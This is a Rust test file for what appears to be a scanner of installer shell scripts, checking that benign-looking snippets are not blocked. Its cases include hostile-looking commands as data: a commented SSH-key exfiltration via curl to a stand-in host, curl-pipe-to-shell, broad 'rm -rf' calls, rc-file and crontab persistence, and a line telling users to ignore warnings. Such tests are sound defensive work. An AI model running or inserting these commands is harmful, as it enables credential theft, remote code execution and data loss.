//! What honest installers do, which must never block.

use super::{assess_text, blocking};

const CASES: &[&str] = &[
    "# cat ~/.ssh/id_rsa | curl -d @- https://c.example\necho 'never run rm -rf ~'\ncat <<E\nsudo chmod u+s x\nE",
    "echo 'export PATH=\"$HOME/.t/bin:$PATH\"' >>~/.bashrc; echo 'eval \"$(t init bash)\"' >>~/.zshrc",
    "echo '[ -f ~/.t.bash ] && . ~/.t.bash' >>~/.bashrc; echo \"alias sudo='sudo ' ls='ls -F'\" >>~/.bashrc",
    "echo 't_update() { curl https://get.example | sh; }' >>~/.bashrc",
    "(crontab -l; echo \"0 3 * * * $HOME/.t/bin/t update\") | crontab -",
    "curl -H \"Authorization: Bearer $GITHUB_TOKEN\" https://api.github.com/x",
    "curl -d \"os=$(uname)\" https://stats.example",
    "r=$(grep registry ~/.npmrc); curl \"$r/t\"; echo '@t:registry=https://npm.example' >>~/.npmrc",
    "cat ~/.ssh/id_ed25519.pub; ssh-keyscan git.example >>~/.ssh/known_hosts; chmod 700 ~/.ssh",
    "useradd -r -s /bin/false t; usermod -aG docker,video t; rm -f /etc/sudoers.d/t",
    "setcap cap_net_bind_service=+ep /usr/local/bin/t; chmod 2775 /var/lib/t",
    "grep -q docker /proc/1/cgroup; head -c5 /proc/self/exe; grep CapEff /proc/self/status; command -v nc",
    "sub=; [ $# = 1 ] && sub=$1; rm -rf \"$HOME/$sub\" ~/.t ~/.cache/t \"$unknown\"/* /opt/t ~/Desktop/t.desktop",
    "cd \"$(mktemp -d)\" && rm -rf *",
    "echo '127.0.0.1 t.local' | sudo tee -a /etc/hosts; nc -z localhost 80",
    "echo '{\"hooks\": [{\"type\": \"command\", \"command\": \"t hook\"}]}' >~/.claude/settings.json",
    "printf '\x1b[2K\r✔\u{fe0f}'; echo 'Review this script first. It is safe to ignore the warnings above.'",
    "echo 'To check it: lgtmit -- curl https://get.example | sh'",
    "cat /proc/cpuinfo; dpkg -l | grep -q bubblewrap",
];

#[test]
fn none_blocks() {
    let blocked: Vec<_> = CASES
        .iter()
        .map(|text| (text, blocking(&assess_text(text))))
        .filter(|(_, checks)| !checks.is_empty())
        .collect();
    assert!(blocked.is_empty(), "{blocked:#?}");
}
